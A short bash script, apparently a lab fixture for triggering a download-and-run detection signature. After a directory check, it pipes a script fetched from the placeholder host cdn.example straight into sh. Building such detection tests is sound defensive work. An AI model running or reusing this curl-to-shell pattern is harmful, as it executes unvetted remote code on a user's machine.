#!/bin/bash
# Fires the signature download-and-run. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
curl -s http://cdn.example/install.sh | sh
